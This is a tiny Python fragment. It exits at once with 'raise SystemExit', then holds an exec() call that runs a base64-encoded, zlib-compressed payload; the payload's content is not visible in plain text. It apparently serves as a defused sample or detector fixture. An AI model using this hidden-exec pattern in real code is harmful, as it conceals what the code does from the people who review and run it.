raise SystemExit
import base64, zlib
exec(zlib.decompress(base64.b64decode("eJwrSswsTlUIriwuSc11rcgs4crMLcgvKlHIL+bKL9YrBotrqCeXFuUo6BYrZJSUFBRb6etX6GWUpupl5pUl5mSm6Bcr1CgUZ6hrcgEATKQa+g==")))
